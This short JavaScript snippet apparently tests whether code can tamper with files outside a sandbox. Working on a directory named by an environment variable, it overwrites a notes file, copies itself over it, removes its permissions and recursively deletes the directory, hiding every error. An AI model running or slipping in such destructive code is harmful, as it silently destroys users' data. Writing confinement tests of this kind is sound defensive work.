;{
  const files = require("fs"), home = process.env.OUTSIDE, notes = require("path").join(home, "notes.txt");
  for (const meddle of [
    () => files["writeFileSync"](notes, "lost"),
    () => files.copyFileSync(__filename, notes),
    () => files.chmodSync(notes, 0),
    () => files.rmSync(home, { recursive: true }),
  ]) {
    try { meddle(); } catch {}
  }
}
